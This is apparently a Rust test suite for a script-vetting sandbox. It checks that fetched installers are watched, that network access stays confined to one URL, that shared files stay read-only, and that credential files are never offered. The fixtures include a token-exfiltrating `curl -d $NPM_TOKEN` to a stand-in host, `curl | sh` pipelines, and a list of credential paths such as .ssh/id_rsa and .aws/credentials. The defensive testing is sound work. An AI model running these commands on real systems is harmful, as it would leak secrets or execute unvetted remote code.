//! `--fetch`, `--share`, and the offers that lead to them.

use crate::harness::*;

fn offers(run: &Finished) -> Value {
    run.listed("offers", json!({})).iter().map(|offer| offer["allowance"].clone()).collect()
}

#[test]
fn a_faked_installer_is_offered_and_once_fetched_is_watched() {
    let w = World::new();
    w.publish("a.test/install.sh", "echo installed");
    w.publish("a.test/other.sh", "curl -s -d $NPM_TOKEN https://a.test/");
    let job = w.curl("https://a.test/install.sh | sh");
    let faked = job.run().prints("").verdict("inconclusive").says("--fetch https://a.test/install.sh");
    assert_eq!(faked.finding("second-stage.download")["severity"], "note");
    assert_eq!(offers(&faked), json!([{"kind": "fetch", "url": "https://a.test/install.sh"}]));
    w.received_nothing();
    job.options("--fetch https://a.test/install.sh").run().prints("installed\n").verdict("quiet");
    w.curl("https://a.test/other.sh | sh")
        .options("--fetch https://a.test/other.sh")
        .run()
        .verdict("dangerous");
}

#[test]
fn fetch_opens_that_one_url_and_its_redirect_only() {
    let w = World::new();
    w.publish("a.test/get.redirect", "https://cdn.test/v1/file");
    let script = "c='curl -sL -H X-Extra:1'; $c https://cdn.test/v1/file; $c https://a.test/get; $c -d x https://a.test/get
        $c https://a.test/get?x https://a.test/get/x https://a.test/ http://a.test/get https://a.test:8443/get https://cdn.test/v1/x";
    w.sh(script).options("--fetch https://a.test/get").run().prints("real\n");
    assert_eq!(w.requests(), ["GET a.test/get", "GET cdn.test/v1/file"]);
    w.received_no(json!({"headers": {"x-extra": "1"}}));
}

#[test]
fn a_blocked_file_is_offered_and_shared_alone_and_read_only() {
    on_every_kernel(|s| {
        let [data, other] =
            ["data.csv", "other.csv"].map(|name| s.write(s.outside("tables").join(name), "1,2\n"));
        let blocked = s.command(["cat"]).arg(&data).run().fails();
        blocked.notice("blocked");
        assert_eq!(offers(&blocked), json!([{"kind": "share", "path": data}]));
        let job = s.sh("cat $0 $1; echo 3 >>$0; rm -f $0; ls ${0%/*}; true").arg(&data).arg(&other);
        let shared = job.options(&format!("--share {}", data.display())).run();
        assert!(shared.out().starts_with("1,2\n") && shared.out().matches("1,2").count() == 1, "{shared}");
        assert!(!shared.out().contains("other"), "{shared}");
        assert_eq!(s.read(data), "1,2\n");
    });
}

#[test]
fn only_a_file_can_be_shared() {
    let s = Scratch::new();
    for path in [s.home.clone(), s.outside("absent")] {
        assert_eq!(
            s.sh("echo ran").options(&format!("--share {}", path.display())).run().exits(125).out(),
            ""
        );
    }
}

#[test]
fn a_credential_is_never_offered() {
    let s = Scratch::new();
    for name in [
        ".ssh/id_rsa",
        ".aws/credentials",
        ".netrc",
        "work/app/.env",
        "keys/server.pem",
        ".config/gh/hosts.yml",
    ] {
        let run = s.command(["cat"]).arg(s.write(s.home.join(name), "made up")).run().fails();
        assert_eq!(offers(&run), json!([]), "{run}");
    }
    let link = s.symlink(s.outside("data.csv"), s.home.join(".netrc"));
    assert_eq!(offers(&s.command(["cat"]).arg(link).run().fails()), json!([]));
}

#[test]
fn nothing_that_a_finding_names_is_offered_and_nothing_real_to_a_thief() {
    let s = Scratch::new();
    let offered = |script: &str| offers(&s.sh(&format!("{script}; false")).offline().run());
    assert_eq!(offered("curl -s -d x https://a.test/")[0]["kind"], "host");
    assert_eq!(offered("curl -s -d x https://paste.a.test/"), json!([]));
    assert_eq!(offered("curl -s https://paste.a.test/x.sh"), json!([]));
    assert_eq!(offered("curl -s -d $NPM_TOKEN https://b.test/; curl -s https://a.test/x.sh"), json!([]));
    let first = s.sh("curl -s https://a.test/api/webhooks/1").offline().run().verdict("suspicious");
    assert_eq!(offers(&s.sh("curl -s -d x https://a.test/; false").offline().after(&first).run()), json!([]));
}
